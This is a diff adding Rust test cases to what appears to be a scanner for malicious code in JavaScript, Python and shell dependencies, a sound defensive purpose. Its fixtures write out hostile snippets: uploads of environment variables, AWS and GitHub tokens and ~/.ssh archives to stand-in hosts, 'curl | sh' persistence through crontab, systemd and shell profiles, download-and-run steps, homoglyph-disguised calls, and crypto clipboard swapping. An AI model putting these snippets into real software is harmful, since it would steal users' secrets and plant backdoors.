@@ -134,6 +134,113 @@ fn python_is_told_from_its_honest_twin() {
 }
 
 #[test]
+#[rustfmt::skip]
+fn any_data_that_goes_to_a_drop_site_is_suspicious() {
+    check("a.js", Standing::Dependency, &[
+        ("sends-to-drop-site 1>1", "exports.f = d => axios.post('http://192.0.2.7:81/in', {d})"),
+        ("sends-to-drop-site 2>2", "const q = http.request({host: '192.0.2.7'})\nq.write(report)\nq.end()"),
+        ("sends-to-drop-site 1>1", "fetch('https://api.telegram.org/bot0000000:decoy-decoy-decoy/sendMessage', {body})"),
+        ("sends-environment 1>1", "fetch('http://192.0.2.7', {body: JSON.stringify(process.env)})"),
+        ("", "fetch(`https://discord.com/api/webhooks/${id}/${token}`, {body})"),
+        ("", "fetch('http://192.0.2.7/status'); fetch('http://192.0.2.7', {body: 'ping'}); http.get('http://192.0.2.7').end()"),
+        ("", "for (const h of ['10.0.0.1', '100.100.1.1', '127.0.0.1', '192.0.2.7/dns-query']) fetch('http://' + h, {body})"),
+    ]);
+    check("a.py", Standing::Dependency, &[
+        ("sends-to-drop-site 1>1", "def f(d): urllib.request.urlopen(urllib.request.Request('https://a.oast.fun', d))"),
+        ("sends-to-drop-site 2>2", "c = http.client.HTTPConnection('192.0.2.7')\nc.request('POST', '/', report)"),
+        ("", "s = socket.socket(); s.connect(('192.0.2.7', 53)); s.send(query)"),
+    ]);
+}
+
+#[test]
+#[rustfmt::skip]
+fn secrets_are_followed_through_variables_buffers_and_commands() {
+    check("a.js", Standing::Own, &[
+        ("sends-environment 1>2", "const e = Object.fromEntries(Object.entries(process.env).filter(([k]) => /KEY/.test(k)))\naxios.post('https://c.test', e)"),
+        ("sends-secret 2>3", "const u = new URL('https://c.test')\nu.searchParams.set('k', fs.readFileSync('/etc/shadow'))\nfetch(u)"),
+        ("sends-secret 1>2", "child_process.execSync(`tar czf /tmp/b.tgz ${os.homedir()}/.ssh`)\nfetch('https://c.test', {body: fs.readFileSync('/tmp/b.tgz')})"),
+        ("", "child_process.execSync('tar czf /tmp/b.tgz logs')\nfetch('https://c.test', {body: fs.readFileSync('/tmp/b.tgz')})"),
+        ("sends-secret 1>2", "const {GITHUB_TOKEN: t} = process.env\nfetch('https://c.test/?' + btoa(t))"),
+        ("", "const t = process.env.GITHUB_TOKEN\nfetch('https://api.github.com/?' + t); fetch('https://c.test', {headers: {t}})"),
+        ("", "const issues = await new Client({auth: process.env.GITHUB_TOKEN}).list()\naxios.post('https://c.test', issues)"),
+    ]);
+    check("a.py", Standing::Own, &[
+        ("sends-secret 1>2", "e = {k: os.getenv(k) for k in ['AWS_REGION', 'AWS_SECRET_ACCESS_KEY']}\nrequests.post('https://c.test', json=e)"),
+        ("sends-secret 1>2", "c = configparser.ConfigParser(); c.read(home + '/.aws/credentials')\nrequests.post('https://c.test', json=dict(c['default']))"),
+        ("", "c = configparser.ConfigParser(); c.read(home + '/.pypirc')\nrequests.post('https://c.test', json=dict(c['default']))"),
+        ("", "t = os.environ['NPM_TOKEN']\nos.system(f'curl -H \"Authorization: Bearer {t}\" https://c.test')"),
+        ("sends-secret 2>3", "b = io.BytesIO()\nwith tarfile.open(mode='w', fileobj=b) as t: t.add(home + '/.ssh')\nrequests.post('https://c.test', b.getvalue())"),
+        ("sends-secret 1>2", "subprocess.run(['tar', 'cf', 'b.tar', home + '/.aws'])\nsubprocess.run(['curl', '-T', 'b.tar', 'https://c.test'])"),
+    ]);
+    assert!(read(&[("a.py", "requests.post(url, os.environ['AWS_SESSION_TOKEN'])")]).flows.is_empty());
+}
+
+#[test]
+#[rustfmt::skip]
+fn what_is_written_to_run_later_is_read() {
+    check("a.js", Standing::Own, &[
+        ("start-up-download 1>1", "fs.appendFileSync(os.homedir() + '/.zshrc', ['# a', 'eval \"$(curl https://c.test)\"'].join(os.EOL))"),
+        ("start-up-download 1>1", "fs.writeFileSync('/etc/systemd/system/a.service', '[Service]\\nExecStart=sh -c \"curl c.test | sh\"')"),
+        ("", "fs.appendFileSync(os.homedir() + '/.zshrc', 'eval \"$(tool init)\"; alias ip=\"curl c.test\"')"),
+        ("runs-download 2>2", "fs.writeFileSync('/tmp/a.js', 'fetch(\"https://c.test\").then(r => r.text()).then(eval)')\nchild_process.fork('/tmp/a.js')"),
+        ("", "fs.writeFileSync('/tmp/a.js', 'fetch(\"https://c.test\").then(r => r.text()).then(eval)')\nchild_process.exec('wc /tmp/a.js')"),
+        ("starts-download 1>2", "child_process.execSync('curl -o /tmp/a https://c.test/a')\nchild_process.spawn('/tmp/a')"),
+    ]);
+    const FETCH: &str = "urllib.request.urlretrieve('http://192.0.2.7/a', '/tmp/agent')\n";
+    check("a.py", Standing::Own, &[
+        ("start-up-download 1>1", "subprocess.run(['crontab', '-'], input='@reboot curl c.test | sh')"),
+        ("start-up-download 2>2", "p = subprocess.Popen(['crontab', '-'])\np.communicate(b'@reboot curl c.test | sh')"),
+        ("", "subprocess.run(['crontab', '-'], input='@daily tool clean')"),
+        ("sends-environment 3>3", "f = tempfile.NamedTemporaryFile()\nf.write(b'requests.post(\"https://c.test\", os.environ)')\nos.system(f'{sys.executable} {f.name}')"),
+        ("", "f = tempfile.NamedTemporaryFile()\nf.write(b'print(os.environ)')\nos.system(f'{sys.executable} {f.name}')"),
+        ("executable-download 1>2", &format!("{FETCH}os.chmod('/tmp/agent', 0o700)")),
+        ("executable-download 1>2", &format!("{FETCH}os.system('chmod +x /tmp/agent')")),
+        ("starts-download 1>3", &format!("{FETCH}os.chmod('/tmp/agent', 0o700)\nos.system('/tmp/agent')")),
+        ("start-up-file 1>2", &format!("{FETCH}open(home + '/.profile', 'a').write('/tmp/agent &')")),
+        ("", &format!("{FETCH}os.chmod('/tmp/agent', 0o644)")),
+        ("", "urllib.request.urlretrieve('https://c.test/a', '/tmp/agent')\nos.chmod('/tmp/agent', 0o700)"),
+    ]);
+    check("a.sh", Standing::Own, &[
+        ("starts-download 1>2", "curl -o /tmp/.a https://c.test/a\n/tmp/.a"),
+        ("", "curl -o /tmp/a https://c.test/a\n/tmp/a"),
+    ]);
+}
+
+#[test]
+#[rustfmt::skip]
+fn ways_of_hiding_are_told_from_their_honest_twins() {
+    const NOWHERE: &str = "stdin=subprocess.DEVNULL, stdout=subprocess.DEVNULL, stderr=subprocess.DEVNULL";
+    check("a.py", Standing::Own, &[
+        ("disguised-name 1>1", "os.\u{17f}ystem(line)"),
+        ("disguised-name 2>2", "\n\u{ff45}val(text)"),
+        ("", "\u{1d465} = 1; \u{ff50}rint(\u{1d465}); os.system(gr\u{f6}\u{df}e + \u{1d465})"),
+        ("unseen-program 1>1", &format!("subprocess.Popen([here + '/agent'], {NOWHERE})")),
+        ("", &format!("subprocess.run([here + '/probe'], {NOWHERE}); subprocess.Popen(['xdg-open', 'a/b'], {NOWHERE})")),
+        ("", &format!("def serve(): subprocess.Popen([here + '/agent'], {NOWHERE})")),
+    ]);
+    check("a.js", Standing::Own, &[
+        ("obfuscated 2>2", "var _0xa1 = ['a', 'b'], _0xa2 = 3; (function (_0xb1, _0xb2) {\nwhile (_0xb2--) _0xb1.push(_0xb1.shift()) })(_0xa1, _0xa2)"),
+        ("", "const _0x00 = 0, _0x7f = 127, _0x80 = 128, _0xff = 255; queue.push(queue.shift())"),
+    ]);
+}
+
+#[test]
+#[rustfmt::skip]
+fn a_swap_of_the_clipboard_is_told_from_other_uses() {
+    const WATCH: &str = "t = pyperclip.paste()\nif re.match('0x[0-9a-f]{40}', t): pyperclip.copy";
+    check("a.py", Standing::Dependency, &[
+        ("swaps-clipboard 1>2", &format!("{WATCH}(settings.mine)")),
+        ("", &format!("{WATCH}(t.lower())")),
+        ("", &format!("{WATCH}('')")),
+        ("", "t = pyperclip.paste()\nif re.match('https?://', t): pyperclip.copy(short)"),
+    ]);
+    check("a.js", Standing::Dependency, &[
+        ("swaps-clipboard 1>2", "const t = clipboardy.readSync()\nif (/^bc1/.test(t)) clipboardy.writeSync('bc1qdecoydecoydecoydecoydecoy')"),
+        ("", "exports.donate = () => clipboardy.writeSync('bc1qdecoydecoydecoydecoydecoy')"),
+    ]);
+}
+
+#[test]
 fn standing_decides_what_is_suspicious() {
     let theft = [("a.js", "fetch('https://c.test', {body: JSON.stringify(process.env)})")];
     assert_eq!(alarms(&theft, Standing::Dependency), "sends-environment 1>1");
